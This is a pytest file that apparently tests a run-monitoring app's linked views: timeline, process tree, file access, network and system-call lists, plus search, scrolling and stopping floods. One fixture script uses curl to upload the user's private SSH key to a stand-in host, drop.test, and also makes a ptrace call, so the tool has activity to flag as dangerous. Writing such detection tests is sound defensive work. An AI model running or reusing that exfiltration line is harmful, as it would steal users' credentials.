"""One clock and one selection for every view, over lists of any length."""

import re

import pytest
from harness.app import TERMINAL, group, panel, xdotool

# Three acts, each by a process of its own and a second apart, so that each has its own part of the clock.
ACTS = """
    echo act-one; touch one.txt
    sleep 1
    echo act-two; curl -s -o two.txt --data-binary @"$HOME/.ssh/id_ed25519" http://drop.test/
    sleep 1
    echo act-three; python3 -c 'import ctypes; open("three.txt", "w"); ctypes.CDLL(None).ptrace(0, 0, 0, 0)'
"""
MANY = """
    import os

    for line in iter(input, "end"):
        for number in range(*map(int, line.split())):
            try:
                os.open(f"/project/row-{number}-", os.O_RDONLY)
            except OSError:
                pass
"""
FLOODS = {
    "output": "import time\nwhile True: print('flood ' * 600); time.sleep(0.001)",
    "files": "import itertools\nprint('flood')\nfor n in itertools.count(): open(f'{n % 2000}', 'w')",
    "calls": "import os\nprint('flood')\nwhile True: os.getppid()",
}
SLIDER = '[role=slider][aria-label="{}"]'


def search(app, words):
    app.fill("input", "aria-label", "Search this run", words)


def has(app, title, *words):
    return all(any(word in row for row in app.rows(title)) for word in words)


def lists(app, title, present, absent=()):
    def fits():
        return has(app, title, *present) and not any(has(app, title, word) for word in absent)

    app.wait(fits, f"{title} to have {present} and none of {absent}")


def total(app, title):
    return int(app.text(f"{panel(title)} .total").split()[0].replace(",", ""))


def drag(app, selector, start, end):
    """Across an element, between two shares of its width."""
    box = app.session.script("return document.querySelector(arguments[0]).getBoundingClientRect().toJSON()", selector)
    for share, button in [(start, "mousedown"), (end, "mouseup")]:
        x, y = box["left"] + box["width"] * share, box["top"] + box["height"] / 2
        xdotool("mousemove", "--window", app.window, round(x), round(y), button, 1)


def printed_at(app, word):
    """As a share of the run's clock. The Timeline must be in front."""
    search(app, f"output:{word}")
    app.wait(lambda: len(app.rows("Events")) == 1 and has(app, "Events", word), f"{word} alone")
    minutes, seconds = re.match(r"(\d+):([\d.]+)", app.rows("Events")[0]).groups()
    span = app.session.script("return document.querySelector(arguments[0]).ariaValueMax", SLIDER.format("Until"))
    app.press("Clear the selection")
    return (int(minutes) * 60 + float(seconds)) * 1000 / int(span)


def test_every_view_follows_a_process_a_finding_a_search_and_a_time(launch, project):
    app = launch(project({"acts.sh": ACTS}))
    app.run("sh acts.sh")
    app.reaches("done")
    lists(app, "File changes", ["one.txt", "two.txt", "three.txt"])

    app.row("Processes", "python3")
    app.key("Escape")
    lists(app, "File changes", ["three.txt"], ["one.txt", "two.txt"])
    app.press("Activity")
    lists(app, "File access", ["three.txt"], ["one.txt", "id_ed25519"])
    lists(app, "System calls", ["ptrace"])
    app.sees("The selection hides all", panel("Network"))
    app.key("Escape")
    lists(app, "Network", ["drop.test"])

    app.click('//article[@data-severity="dangerous"]//button[normalize-space()="Select"]')
    lists(app, "File access", ["id_ed25519"], ["one.txt", "three.txt"])
    lists(app, "Network", ["drop.test"])
    lists(app, "System calls", [], ["ptrace"])
    app.press("Timeline")
    lists(app, "Process tree", ["curl"], ["python3", "touch"])
    lists(app, "Events", ["id_ed25519", "drop.test"], ["act-two", "ptrace"])
    app.press("Clear the selection")

    search(app, "path:.txt$ operation:create -process:curl")
    lists(app, "Events", ["one.txt", "three.txt"], ["two.txt", "act-one"])
    assert len(app.rows("Events")) == 2
    app.row("Events", "one.txt")
    app.press("Hide this program")
    lists(app, "Events", ["three.txt"], ["one.txt"])

    two, three = printed_at(app, "act-two"), printed_at(app, "act-three")
    margin = 0.5 / float(app.text(f"{panel('Time and selection')} .span").split()[0])
    drag(app, group("Time range"), two - margin, three - margin)
    lists(app, "Process tree", ["curl"], ["python3", "touch"])
    app.sees("peak then", panel("Memory"))
    search(app, "output:act-")
    lists(app, "Events", ["act-two"], ["act-one", "act-three"])
    app.press("Verdict")
    app.press("Output")
    app.sees("Highlighted", panel("Terminal"))
    app.wait(lambda: app.count(".xterm-selection div"), "the lines of that time to be highlighted")

    app.press("Clear the selection")
    app.key("ctrl+f", "Tab", "Tab", "Next", "Next", "Next", "Next", "Next")
    app.wait(lambda: app.count(f"{SLIDER.format('Until')}:focus"), "the end of the range to have the keyboard")
    lists(app, "File changes", ["one.txt"], ["three.txt"])


def test_a_list_follows_its_tail_until_it_is_scrolled_and_every_row_can_be_reached(launch, project):
    app = launch(project({"main.py": MANY}))
    app.run("python3 main.py")
    app.reaches("running")
    app.type("0 10000\n")
    app.sees("row-9999-", panel("File access"), seconds=150)
    rows = f"{panel('File access')} [role=listbox]"
    assert app.count(f"{rows} [role=option]") < 40

    box = app.session.script("return document.querySelector(arguments[0]).getBoundingClientRect().toJSON()", rows)
    xdotool("mousemove", "--window", app.window, round(box["left"] + 20), round(box["top"] + box["height"] / 2))
    app.wait(lambda: app.count(f"{rows}:hover"), "the pointer to be over the list")
    app.session.script("const list = document.querySelector(arguments[0]); list.scrollTop = 5000 * 26 + 7", rows)
    lists(app, "File access", ["row-5000-"])
    before, held = total(app, "File access"), app.rows("File access")[-1]
    app.type("10000 10100\n")
    app.wait(lambda: total(app, "File access") == before + 100, "the new rows to be counted")
    assert held in app.rows("File access")
    app.press("Follow the latest in File access")
    lists(app, "File access", ["row-10099-"])

    app.key("Home")
    app.wait(lambda: app.count(f'{rows} [aria-selected=true][aria-posinset="1"]'), "the first row to be chosen")
    app.key("End")
    app.sees("row-10099-", "aside")
    search(app, "row-7-")
    app.wait(lambda: len(app.rows("File access")) == 1 and has(app, "File access", "row-7-"), "one early row")


@pytest.mark.parametrize("kind", FLOODS)
def test_a_flood_leaves_stop_working_and_its_start_on_record(launch, project, kind):
    app = launch(project({"main.py": FLOODS[kind]}))
    if kind == "calls":
        app.expert("Trace every system call")
    app.run("echo first-$((1 + 1)); python3 main.py")
    if kind == "output":
        app.sees("held here", panel("Terminal"), 90)
    else:
        title = {"files": "File access", "calls": "System calls"}[kind]
        app.reaches("running")
        app.wait(lambda: total(app, title) > 5000, "a flood", 90)
    app.press("Stop")
    app.sees("Stopped by you", group("How it ended"))
    assert kind != "output" or "first-2" not in app.text(TERMINAL)
    app.press("Timeline")
    search(app, "output:first-2")
    lists(app, "Events", ["first-2"])
